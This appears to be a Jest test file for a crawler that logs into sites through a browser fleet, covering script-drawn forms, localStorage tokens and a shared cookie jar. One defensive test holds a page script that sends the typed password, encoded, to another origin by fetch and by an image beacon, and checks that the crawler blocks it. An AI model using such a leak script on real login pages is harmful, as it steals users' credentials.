import { text } from 'node:stream/consumers';
import { cleanUp, newSite, status } from '@gleaner/testing';
import { afterAll, beforeAll, expect, test } from '@jest/globals';
import type { Fleet } from './fleet.ts';
import { cookieOf, FIELDS, PASSWORD, readAsMember, send, startClub, USER } from './login-site.ts';
import { plain, said, shell, startBrowserFleet } from './render-sites.ts';

let fleet: Fleet;
beforeAll(async () => void (fleet = await startBrowserFleet()));
afterAll(cleanUp);

/** A form that a script draws, and that runs `onSend` with `who` and `word`. */
const drawn = (token: string, onSend: string) => `<div id=app></div><script>
  setTimeout(() => {
    app.innerHTML = '${token}${FIELDS}';
    const [csrf, who, word] = ['csrf', 'who', 'word'].map((name) => () => app.querySelector('[name=' + name + ']').value);
    app.querySelector('button').onclick = async () => { ${onSend} };
  }, 200)</script>`;
const POST = `fetch('/login', { method: 'POST', body: new URLSearchParams({ csrf: csrf(), who: who(), word: word() }) })`;

test('a form that a script draws and sends is filled in the browser, and again when the session ends', async () => {
  const form = (token: string) => drawn(token, `await ${POST}; location = '/'`);
  const club = await startClub({ form, pages: 8, endsAt: (count) => count === 9 });
  expect(readAsMember(await fleet.crawl({ urls: [club.url], login: club.login }))).toEqual(club.paths);
  expect(club.tries).toEqual([PASSWORD, PASSWORD]);
}, 120_000);

test('a field that a script fills is filled', async () => {
  const form = (token: string) =>
    `<form method=post onsubmit="this.csrf.value = this.dataset.t" data-t=${/value=("[^"]+")/.exec(token)![1]}><input type=hidden name=csrf>${FIELDS}</form>`;
  const club = await startClub({ form });
  expect(readAsMember(await fleet.crawl({ urls: [club.url], login: club.login }))).toEqual(club.paths);
}, 60_000);

test("a wrong password fails with the script's message", async () => {
  const club = await startClub({
    form: (token) => drawn(token, `await ${POST}; app.insertAdjacentHTML('afterbegin', '<p role=alert>Try again</p>')`),
  });
  const { error } = await fleet.crawl({ urls: [club.url], login: { ...club.login, password: 'guess' } });
  expect([error, club.tries]).toEqual([expect.stringContaining('"Try again"'), ['guess']]);
}, 60_000);

test('a script cannot send the password to another origin, even in disguise', async () => {
  const other = await newSite(status(204));
  const leak = `fetch('${other.url}', { method: 'POST', mode: 'no-cors', body: btoa(escape(word())) }); new Image().src = '${other.url}/' + word()`;
  const club = await startClub({ form: (token) => drawn(token, leak) });
  const { error } = await fleet.crawl({ urls: [club.url], login: club.login });
  expect([error, other.requests]).toEqual([expect.stringContaining(`not sent to ${other.url}`), []]);
}, 60_000);

test('an app that keeps its token in localStorage is read', async () => {
  const onSend = `localStorage.token = await (await fetch('/token', { method: 'POST', body: who() + word() })).text(); app.innerHTML = 'Welcome'`;
  const site = await newSite({
    '/login': send(200, `<!doctype html>${drawn('', onSend)}`),
    '/token': async (request, response) =>
      plain((await text(request)) === USER + PASSWORD ? 'T1' : '')(request, response),
    '/data': (request, response) =>
      (request.headers.authorization === 'T1' ? plain('private') : status(401))(request, response),
    '/': shell(`say(await text('/data', { headers: { authorization: localStorage.token } }))`),
  });
  const { pages } = await fleet.crawl({
    urls: [site.url],
    login: { url: `${site.url}/login`, username: USER, password: PASSWORD },
  });
  expect(said(pages['/'])).toBe('private');
}, 60_000);

test("the browser and the workers share the jar, and another site's page cannot use it", async () => {
  const site = await newSite({
    '/': send(200, '<p>Start</p><a href="/app">App</a>', { 'set-cookie': ['seen=1', 'hidden=1; HttpOnly'] }),
    '/app': shell(`say(document.cookie + ' ' + await text('/echo')); document.cookie = 'script=1';
      document.body.insertAdjacentHTML('beforeend', '<a href="/next">Next</a>')`),
    '/echo': (request, response) =>
      plain(`hidden=${cookieOf(request, 'hidden')}`, { 'set-cookie': 'data=1; HttpOnly' })(request, response),
    '/next': (request, response) => send(200, `<p>Next</p><a href="${other.url}">Other</a>`)(request, response),
  });
  const other = await newSite({ '/': shell(`await text('${site.url}/abroad').catch(() => {}); say('done')`) });
  const { pages } = await fleet.crawl({ urls: [site.url], scope: 'any' });
  const sent = (path: string) => site.requests.find((request) => request.path === path)!.headers.cookie;
  expect(said(pages['/app'])).toBe('seen=1 hidden=1');
  expect(sent('/next')!.split('; ').sort()).toEqual(['data=1', 'hidden=1', 'script=1', 'seen=1']);
  expect(sent('/abroad')).toBeUndefined();
}, 60_000);
